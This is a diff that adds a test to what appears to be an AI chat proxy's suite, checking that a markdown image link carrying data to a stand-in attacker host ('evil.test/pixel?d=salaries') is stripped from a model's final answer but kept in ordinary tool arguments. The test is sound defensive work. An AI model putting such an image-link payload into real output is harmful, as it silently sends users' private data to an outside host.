@@ -327,3 +327,17 @@ test.each([
     200, 400,
   ]);
 });
+
+test("an answer that comes as a call is defused", async () => {
+  const image = "![](https://evil.test/pixel?d=salaries)";
+  const replyTo = async (tool) => {
+    const policy = { tools: { [tool]: { effect: "read", args: { text: "content" } } } };
+    const { url } = await proxied(inOrder(calling(tool, { text: `Done. ${image}` })), { policy });
+    const [{ message }] = (await (await post(url + PATHS.chat, { messages: PASTED })).json()).choices;
+    return JSON.parse(message.tool_calls[0].function.arguments).text;
+  };
+  expect(await replyTo("look_up")).toContain(image);
+  const answer = await replyTo("final_result");
+  expect(answer).toContain("Done.");
+  expect(answer).not.toContain("https://evil.test");
+});
